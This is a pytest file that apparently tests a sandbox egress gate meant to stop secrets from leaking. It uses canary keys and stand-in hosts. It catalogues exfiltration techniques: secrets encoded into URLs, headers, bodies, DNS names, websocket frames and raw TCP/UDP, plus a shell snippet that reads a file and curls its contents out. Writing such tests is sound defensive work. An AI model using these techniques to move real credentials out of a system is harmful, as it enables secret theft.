"""The sandbox has a real key by another way. It stays in, and out of every record and message."""
import base64
import gzip
import socket
import urllib.parse

import pytest

from lab import echo, read_to_end, wait_for, websocket

KEY = "acme+Canary/Real=Value0123456789"
TOKEN = "CanaryQ7zp01mXw2Lk93TbeRu5Yc8Hn4"  # fits in a name
SHORT = "Canary22"
SECRETS = {"ACME": KEY, "TOKEN": TOKEN, "SHORT": SHORT}


@pytest.fixture
def other(lab):
    return lab.origin("other.example.com")


@pytest.fixture
def start(keyweir):
    def start(*rules):
        keyweir.env.update(SECRETS)
        return keyweir.start(
            allow=["*.example.com", *rules],
            secrets=[f"{name}@api.example.com" for name in SECRETS],
        )

    return start


def assert_shows_nothing(box):
    assert box.stop() == 0
    assert "canary" not in (box.log.text + box.stderr).lower()


def findings(box, name):
    return box.log.find("finding", kind="secret_exposed", severity="high", secrets=[name])


def test_a_head_with_the_key_is_refused(lab, other, start):
    api, box = lab.origin("api.example.com"), start()
    login = base64.b64encode(f"me:{KEY}".encode()).decode()
    attempts = [
        (f"{other.url}/{KEY}", "GET", {}),
        (f"http://{other.name}/{KEY}", "GET", {}),
        (f"{other.url}/?{KEY}", "GET", {}),
        (f"{other.url}/?a={urllib.parse.quote_plus(KEY)}", "GET", {}),
        (f"{other.url}/{''.join(f'%{byte:02x}' for byte in KEY.encode())}", "GET", {}),
        (f"{other.url}/{KEY.encode().hex()}", "GET", {}),
        (f"{other.url}/{'a' * 2030}{KEY}", "GET", {}),
        (other.url, "GET", {"Cookie": f"a={KEY}"}),
        (other.url, "GET", {"Authorization": f"Basic {login}"}),
        (other.url, "GET", {TOKEN: "1"}),
        (other.url, "GET", {"Host": f"{TOKEN}.example.com"}),
        (other.url, "GET", {"Connection": "Upgrade", "Upgrade": TOKEN}),
        (other.url, TOKEN, {}),
        (api.url, "GET", {"Authorization": f"Bearer {KEY}"}),
    ]
    for url, method, headers in attempts:
        response = box.request(url, method, headers=headers)
        assert response.status == 403 and b"the real value of the secret" in response.body
    assert len(findings(box, "ACME") + findings(box, "TOKEN")) == len(attempts)
    assert box.log.wait("http", verdict="deny")["path"] == "/" + "*" * len(KEY)
    assert not other.connections and not api.connections
    assert_shows_nothing(box)


def test_a_body_with_the_key_is_cut(other, start):
    box = start()
    text = b"." * 100_000 + KEY.encode()
    for url, body, headers in [
        (other.url, KEY, {}),
        (f"http://{other.name}", text, {}),
        (other.url, base64.b64encode(text), {}),
        (other.url, "a=" + urllib.parse.quote_plus(KEY), {}),
        (other.url, gzip.compress(text), {"Content-Encoding": "gzip"}),
        (other.url, (bytes([byte]) for byte in KEY.encode()), {}),
    ]:
        assert box.request(url, "POST", body, headers).status == 403
    over_http2 = box.sh(f"curl -s --http2 -w %{{http_version}} -d @- {other.url}", input=KEY).stdout
    assert "the real value of the secret ACME" in over_http2 and over_http2.endswith("2")
    assert len(findings(box, "ACME")) == 7
    assert not [request for request in other.requests if request.sha256]


def test_a_form_that_gets_the_key_from_the_gate_passes(lab, keyweir):
    api = lab.origin("api.example.com")
    keyweir.env["ACME"] = KEY
    box = keyweir.start(
        allow=[api.name], secrets=[{"name": "ACME", "hosts": [api.name], "in": ["form:token"]}]
    )
    form, ours = {"Content-Type": "application/x-www-form-urlencoded"}, f"token={box.env['ACME']}"
    assert box.request(api.url, "POST", ours, form).status == 200 and not findings(box, "ACME")
    assert box.request(api.url, "POST", f"{ours}&text={KEY}", form).status == 403
    assert len(api.requests) == 1


def test_a_guess_is_neither_stopped_nor_held_back(lab, other, start):
    site, heard = lab.site("raw.example.com"), bytearray()

    def listen(sock):
        while piece := sock.recv(4096):
            heard.extend(piece)

    site.tls(listen)
    box = start()
    for guess in KEY[:-1], KEY[1:], SHORT:
        assert box.request(f"{other.url}/{guess}", "POST", guess).status == 200
        assert other.requests[-1].body == guess.encode()
    wait_for(lambda: findings(box, "SHORT"))
    assert not findings(box, "ACME") and SHORT not in box.log.text
    connection = box.http(site.name)
    connection.request("POST", "/", KEY[:-1], {"Content-Length": 99})
    wait_for(lambda: heard.endswith(KEY[:-1].encode()))


def test_a_websocket_message_with_the_key_is_cut(other, start):
    def frame(first, text):
        masked = bytes(byte ^ b"mask"[i % 4] for i, byte in enumerate(text.encode()))
        return bytes([first, 0x80 | len(text)]) + b"mask" + masked

    box = start()
    sock, heard = websocket.connect_to_recorder(box, other, offer_compression=True)
    sock.sendall(frame(0x01, KEY[:9]))
    wait_for(lambda: heard)
    sock.sendall(frame(0x80, KEY[9:]))
    assert "the real value" in box.log.wait("http", verdict="deny")["reason"]
    assert heard == [frame(0x01, KEY[:9])] and findings(box, "ACME")
    assert "Sec-WebSocket-Extensions" not in other.requests[0].headers


def test_a_name_with_the_key_is_not_looked_up(lab, start):
    box, in_hex = start(), KEY.encode().hex()
    names = [
        f"{TOKEN}.example.com",
        f"{in_hex[:40]}.{in_hex[40:]}.example.com",
        f"{TOKEN}.unlisted.test",
        f"{KEY}.example.com",
    ]
    for name in names:
        assert not box.query(name).answer
    wait_for(lambda: len(findings(box, "ACME") + findings(box, "TOKEN")) == len(names))
    assert not lab.dns.names
    box.query(f"{SHORT}.example.com")
    assert findings(box, "SHORT") and lab.dns.names
    assert_shows_nothing(box)
    assert in_hex[:16] not in box.log.text + box.stderr


def test_raw_tcp_and_udp_with_the_key_are_cut(lab, start):
    site, heard = lab.site("raw.test"), []
    site.tcp(7000, echo)
    site.udp(7000, lambda datagram: heard.append(datagram) or datagram)
    box = start("tcp://raw.test:7000", "udp://raw.test:7000")
    stream = box.connect(site.name, 7000)
    stream.sendall(KEY[:9].encode())
    assert stream.recv(99) == KEY[:9].encode()
    stream.sendall(KEY[9:].encode())
    with pytest.raises(ConnectionResetError):
        read_to_end(stream)
    flow = box.connect(site.name, 7000, socket.SOCK_DGRAM)
    for datagram in KEY.encode(), b"next":
        flow.send(datagram)
    assert flow.recv(99) == b"next" and heard == [b"next"]
    assert [finding["proto"] for finding in findings(box, "ACME")] == ["tcp", "udp"]


def test_no_record_or_message_shows_a_value(lab, keyweir):
    api = lab.origin("api.openai.com")
    keyweir.env.update(SECRETS)
    keyweir.write("leaked", SHORT)
    result = keyweir.wrap(
        f"""V=$(cat leaked)
        curl -s {api.url}/v1/chat/completions --json "{{\\"model\\":\\"$V\\"}}"
        curl -s -X DELETE {api.url}/{'a' * 115}$V; curl -s {api.url} -H "Host: $V.test"
        curl -s https://$V.test; true {TOKEN.encode().hex()}""",
        allow=[{"host": api.name, "methods": ["POST"]}, "api.example.com"],
        secrets=[f"{name}@api.example.com" for name in SECRETS],
    )
    assert keyweir.log.find("llm")[0]["model"] == "*" * len(SHORT)
    assert "lookup of ********.test" in result.stderr and "DELETE" in result.stderr
    assert "cana" not in (keyweir.log.text + result.stderr).lower()
    assert TOKEN.encode().hex() not in keyweir.log.text
